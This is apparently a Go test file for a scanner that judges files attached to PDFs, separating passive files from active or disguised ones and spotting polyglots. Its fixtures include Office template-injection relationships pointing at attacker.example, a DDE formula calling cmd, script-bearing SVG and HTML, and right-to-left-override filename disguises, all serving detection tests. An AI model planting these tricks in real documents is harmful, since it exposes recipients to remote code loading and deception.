package payload

import (
	"archive/zip"
	"bytes"
	"reflect"
	"slices"
	"strings"
	"testing"

	"pdfverdict/features/finding"
)

// All programs here are bare headers.
var bareProgram = "MZ" + strings.Repeat("\x00", 58) + "\x40\x00\x00\x00PE\x00\x00"

const (
	invoiceXML  = "\xef\xbb\xbf<?xml version=\"1.0\"?>\r\n<rsm:CrossIndustryInvoice><ram:Description>One script</ram:Description></rsm:CrossIndustryInvoice>"
	drawing     = `<svg xmlns="http://www.w3.org/2000/svg" version="1.1"><text font-size="3">on time</text></svg>`
	wordArchive = "MIME-Version: 1.0\r\nContent-Type: multipart/related\r\n\r\nContent-Type: application/x-mso\r\n\r\nQWN0aXZlTWltZQ=="
)

func ole(streams ...string) string {
	return oleMagic + strings.Repeat("\x00", 504) + wide(strings.Join(streams, "\x00")+"\x00")
}

func head(start string) string { return start + strings.Repeat(" ", HeadSize-len(start)) }

func relationship(kind, target string) string {
	return `<Relationships><Relationship Type="http://schemas.example/` + kind + `" Target="` + target + `" TargetMode="External"/></Relationships>`
}

type file struct{ name, data string }

var passiveFiles = []file{
	{"factur-x.xml", invoiceXML},
	{"ZUGFeRD-invoice.XML", "\xff\xfe" + wide("<?xml version='1.0'?><Invoice/>")},
	{"terms.pdf", "%PDF-1.7\n\x00"},
	{"Press Quality.joboptions", "<<\r/ASCII85EncodePages false\r>> setdistillerparams"},
	{"ticket.xml", "<JobTicket><Script>Latin</Script></JobTicket>"},
	{"roof.ifc", "ISO-10303-21;\n"},
	{"logo.png", "\x89PNG\r\n\x1a\n"},
	{"logo.svg", drawing},
	{"MZ list.csv", "MZ;Mozambique\r\nID;Indonesia\r\n"},
	{"ids.csv", "ID;Price\r\n1;2\r\n"},
	{"sales at shop.com.txt", "caf\xe9\n"},
	{"Report for shop.com: March.txt", "text"},
	{"empty.txt", ""},
	{"\u202bחשבונית\u202c.pdf", "%PDF-1.4"},
	{"latex-list-css.html", "<style>\nli { margin: 0 }\n</style>\n"},
	{"Content Credentials", "\x00\x00\x10\x00jumb"},
	{"seal.p7s", "\x30\x82\x01\x00\x06"},
	{"letter.doc", ole("WordDocument")},
	{"sheet.xls", ole("Workbook") + "\x85\x00\x09\x00\x00\x00\x00\x00\x00\x00\x01\x00A"},
	{"letter.rtf", `{\rtf1{\pict 00}}`},
	{"letter.docx", zipMagic + "\x14\x00\x00\x00[Content_Types].xml"},
	{"[Content_Types].xml", head("<Types>")},
	{"_rels/.rels", "<Relationships/>"},
	{"word/_rels/document.xml.rels", relationship("hyperlink", "https://shop.example/frame/")},
	{"word/_rels/settings.xml.rels", relationship("attachedTemplate", `file:///C:\Templates\Letter.dotx`)},
	{"word/_rels/settings.xml.rels", relationship("attachedTemplate", `file:///\\office\templates\Letter.dotx`)},
	{"word/_rels/settings.xml.rels", relationship("attachedTemplate", `Disk:Templates:Letter.dotx`)},
	{"word/_rels/settings.xml.rels", relationship("attachedTemplate", `file://localhost/Users/ann.lee/Letter.dotx`)},
	{"word/charts/_rels/chart1.xml.rels", relationship("oleObject", `Book1.xlsx`)},
	{"word/media/image2.svg", head(drawing)},
	{"word/fonts/font1.odttf", "\x07\x01\x02"},
	{"xl/printerSettings/printerSettings1.bin", wide("Printer")},
	{"mimetype", "application/vnd.oasis.opendocument.text"},
	{"content.xml", `<office:document-content xmlns:xhtml="http://www.w3.org/1999/xhtml"><office:scripts/>`},
	{"Basic/script-lc.xml", "<library:libraries/>"},
}

var activeFiles = []struct {
	kind finding.Kind
	file
}{
	{program, file{"factur-x.xml", bareProgram}},
	{program, file{"a", "\x7fELF\x02\x01"}},
	{program, file{"a.pdf", "\xcf\xfa\xed\xfe"}},
	{program, file{"a.doc", ole("x") + installerClass}},
	{program, file{"invoice.pdf.exe", "%PDF-1.4"}},
	{program, file{"invoice.pdf   .ScR. . ", ""}},
	{program, file{"a.exe\x00.pdf", ""}},
	{program, file{"a.exe::$DATA", ""}},
	{program, file{"a.e\u200bxe", ""}},
	{program, file{"invoice\u202efdp.exe", ""}},
	{disguisedName, file{"invoice\u202efdp.abc", ""}},
	{hostScript, file{`C:\a\b.js`, "alert(1)"}},
	{hostScript, file{"a.txt", "\xff\xfe" + wide("@ECHO OFF")}},
	{hostScript, file{"a.xml", "<html><HTA:APPLICATION/>"}},
	{hostScript, file{"a.xml", "<package><job\nid='a'><script>1</script></job></package>"}},
	{shellScript, file{"a.txt", "#!/bin/sh\n"}},
	{shortcut, file{"a.png", "L\x00\x00\x00\x01\x14\x02\x00"}},
	{shortcut, file{"a", "[InternetShortcut]\r\n"}},
	{shortcut, file{"a.csv", "ID;P\r\nO;E\r\n"}},
	{shortcut, file{"a.SettingContent-ms", "<a/>"}},
	{diskImage, file{"a.dat", strings.Repeat("\x00", 0x8001) + "CD001\x01"}},
	{diskImage, file{"a.vhd", ""}},
	{webPage, file{"a.htm", "Hello <b>you</b>"}},
	{webPage, file{"a.html", "%PDF-1.4 <script>alert(1)</script>"}},
	{webPage, file{"a.txt", "\n<!DOCTYPE html><p>"}},
	{webPage, file{"a.svg", `<svg><s:script>alert(1)</s:script></svg>`}},
	{webPage, file{"a.svg", "<svg\nonload = 'alert(1)'/>"}},
	{webPage, file{"a.svg", `<svg><a href="java&#115;cript:alert(1)"/></svg>`}},
	{webPage, file{"factur-x.xml", `<a><h:script xmlns:h="http://www.w3.org/1999/xhtml">alert(1)</h:script></a>`}},
	{macro, file{"a.doc", ole("WordDocument", "_VBA_PROJECT")}},
	{macro, file{"a.xls", ole("Workbook") + "\x85\x00\x09\x00\x00\x00\x00\x00\x02\x01\x01\x00A"}},
	{macro, file{"a.docx", zipMagic + "\x14\x00\x00\x00word/vbaProject.bin"}},
	{macro, file{"a.docm", zipMagic}},
	{macro, file{`word\vbaProject.bin`, ""}},
	{macro, file{"xl/macrosheets/sheet1.xml", "<a/>"}},
	{macro, file{"Basic/Standard/Module1.xml", "<a/>"}},
	{macro, file{"[Content_Types].xml", `<Override ContentType="application/vnd.ms-office.vbaProject"/>`}},
	{macro, file{"a.doc", wordArchive}},
	{officeObject, file{"a.bin", "\xe4\x52\x5c\x7b\x8c\xd8\xa7\x4d"}},
	{officeObject, file{"a.doc", `{\rt{\object\objdata 00}}`}},
	{officeObject, file{"word/embeddings/oleObject1.bin", ole("\x01Ole10Native")}},
	{officeObject, file{"word/_rels/settings.xml.rels", relationship("attachedTemplate", "https://attacker.example/a")}},
	{officeObject, file{"word/_rels/document.xml.rels", relationship("oleObject", `file:///\\192.0.2.1\a`)}},
	{officeObject, file{"word/_rels/settings.xml.rels", relationship("attachedTemplate", "file://attacker.example/a/b.dotm")}},
	{officeObject, file{"word/_rels/settings.xml.rels", relationship("attachedTemplate", "//attacker.example/a/b.dotm")}},
	{officeObject, file{"word/_rels/settings.xml.rels", relationship("attachedTemplate", `\\3221225985\a\b.dotm`)}},
	{officeObject, file{"word/_rels/settings.xml.rels", relationship("attachedTemplate", `\\attacker@SSL\a`)}},
	{officeObject, file{"word/_rels/settings.xml.rels", relationship("attachedTemplate", `https://attacker.example/?type=a`)}},
	{officeObject, file{"word/_rels/document.xml.rels", relationship("oleObject", `mhtml:http://attacker.example/a!x-usc:a`)}},
	{officeObject, file{"word/_rels/document.xml.rels", `<Relationship TargetMode='External' Id='target="a"' Target = 'ht&#9;tp://attacker.example' Type='a/frame'/>`}},
	{officeObject, file{"a.csv", "=cmd|' /c echo'!A0"}},
	{opaque, file{"a.zip", zipMagic + "\x14\x00\x01\x00"}},
	{opaque, file{"a.xlsx", ole("EncryptedPackage")}},
	{opaque, file{"a.doc", head(oleMagic)}},
	{opaque, file{"a.svg", head("<svg>")}},
	{opaque, file{"a.dat", "MSCF\x00\x00"}},
}

func has(findings []finding.Finding, kind finding.Kind) bool {
	return slices.ContainsFunc(findings, func(f finding.Finding) bool { return f.ID == kind.ID })
}

func TestPassiveFilesAreRecognised(t *testing.T) {
	for _, f := range passiveFiles {
		if findings, recognised := Judge(f.name, []byte(f.data)); !recognised {
			t.Errorf("%q: %+v", f.name, findings)
		}
	}
}

func TestActiveFilesAreFound(t *testing.T) {
	for _, f := range activeFiles {
		if findings, recognised := Judge(f.name, []byte(f.data)); recognised || !has(findings, f.kind) {
			t.Errorf("%q, %.20q: want %s, got %+v", f.name, f.data, f.kind.ID, findings)
		}
	}
}

func TestUnknownFilesAreNeitherFoundNorRecognised(t *testing.T) {
	for _, f := range []file{{"a.unheard", "text"}, {"plot.py", "print(1)"}, {"a.txt", "#!/usr/bin/perl\n"}, {"factur-x.xml", "\x01\x02\x03"}, {"a.doc", ole("Other")}} {
		if findings, recognised := Judge(f.name, []byte(f.data)); recognised || len(findings) > 0 {
			t.Errorf("%q: recognised %v, %+v", f.name, recognised, findings)
		}
	}
}

const trailer = "xref\n0 1\n0000000000 65535 f \ntrailer\n<</Size 1>>\nstartxref\n9\n%%EOF\n"

func TestPolyglots(t *testing.T) {
	for outside, kind := range map[string]finding.Kind{
		wordArchive: polyglot,
		"mime-version: 1.0\n<html xmlns:w='urn:schemas-microsoft-com:office:word'>": polyglot,
		"MIME-Version: 1.0\nContent-Type: multipart/related\n\n<html>":              polyglotSuspect,
		`<script language="VBScript">MsgBox 1</script>`:                             polyglot,
		bareProgram:                       polyglot,
		zipMagic + "META-INF/MANIFEST.MF": polyglot,
		zipMagic + "a.txtPK\x05\x06":      polyglotSuspect,
		"<html><script>alert(1)</script>": polyglotSuspect,
		`{\rtf1{\object}}`:                polyglotSuspect,
	} {
		for _, data := range []string{outside + trailer, trailer + outside, "\xff\xfe" + trailer + outside} {
			if findings := Polyglot([]byte(data)); !has(findings, kind) {
				t.Errorf("%q: want %s, got %+v", data, kind.ID, findings)
			}
		}
	}
}

func TestHybridPDFMayHoldOnlyAPassiveOriginal(t *testing.T) {
	for member, passive := range map[string]bool{"Pictures/a.png": true, "Basic/Standard/Module1.xml": false, "a.exe": false, "a.html": false} {
		var original bytes.Buffer
		archive := zip.NewWriter(&original)
		for _, name := range []string{"mimetype", "content.xml", member} {
			w, err := archive.CreateHeader(&zip.FileHeader{Name: name})
			if err != nil {
				t.Fatal(err)
			}
			if _, err := w.Write([]byte("application/vnd.oasis.opendocument.text")); err != nil {
				t.Fatal(err)
			}
		}
		if err := archive.Close(); err != nil {
			t.Fatal(err)
		}
		if findings := Polyglot(original.Bytes()); (len(findings) == 0) != passive {
			t.Errorf("with %s: %+v", member, findings)
		}
	}
}

func TestJunkIsNoPolyglot(t *testing.T) {
	for _, junk := range []string{
		"",
		strings.Repeat("\x00", 4096),
		"HTTP/1.1 200 OK\r\nMIME-Version: 1.0\r\nContent-Type: application/pdf\r\n\r\n",
		"<br /><b>Notice</b>: Undefined index in <b>invoice.php</b>",
		`<!DOCTYPE html><html><script src="/js/site.js"></script><script>init()</script></html>`,
		"% MZ was here",
	} {
		if findings := Polyglot([]byte(junk + trailer + junk)); len(findings) > 0 {
			t.Errorf("%.40q: %+v", junk, findings)
		}
	}
}

func FuzzJudge(f *testing.F) {
	for _, p := range passiveFiles {
		f.Add(p.name, []byte(p.data))
	}
	for _, a := range activeFiles {
		f.Add(a.name, []byte(a.data[:min(len(a.data), 1024)]))
	}
	f.Fuzz(func(t *testing.T, name string, data []byte) {
		original := bytes.Clone(data)
		findings, recognised := Judge(name, data)
		if recognised && len(findings) > 0 || !bytes.Equal(data, original) {
			t.Fatalf("recognised with %+v, or the input was changed", findings)
		}
		if findings, _ := Judge(name, append([]byte(bareProgram), data...)); !has(findings, program) {
			t.Fatal("a name hid a program")
		}
		if _, recognised := Judge(name+".exe. ", data); recognised {
			t.Fatal("a content hid a program's name")
		}
	})
}

func FuzzPolyglot(f *testing.F) {
	f.Add([]byte(trailer))
	f.Add([]byte(bareProgram))
	f.Fuzz(func(t *testing.T, junk []byte) {
		if first := Polyglot(junk); !reflect.DeepEqual(first, Polyglot(junk)) || len(first) > 1 {
			t.Fatalf("got %+v", first)
		}
		if !has(Polyglot(append(junk, wordArchive...)), polyglot) {
			t.Fatal("junk hid a Word archive")
		}
	})
}

func BenchmarkJudge(b *testing.B) {
	invoice := []byte(strings.Repeat(invoiceXML, 100))
	b.SetBytes(int64(len(invoice)))
	for b.Loop() {
		Judge("factur-x.xml", invoice)
	}
}

func BenchmarkPolyglot(b *testing.B) {
	outside := []byte("%PDF-1.7\n%\xe2\xe3\xcf\xd3\n" + strings.Repeat("0000012345 00000 n \n", 1000) + trailer)
	b.SetBytes(int64(len(outside)))
	for b.Loop() {
		Polyglot(outside)
	}
}
